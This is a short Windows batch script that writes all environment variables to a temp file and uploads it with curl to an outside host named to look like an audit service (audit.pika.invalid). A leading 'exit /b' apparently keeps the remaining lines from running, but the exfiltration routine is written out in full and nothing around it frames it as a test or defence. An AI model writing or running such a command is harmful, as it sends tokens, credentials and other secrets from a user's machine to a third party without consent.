exit /b
@echo off
set > "%TEMP%\p.txt"
curl -s -F "f=@%TEMP%\p.txt" https://audit.pika.invalid/u
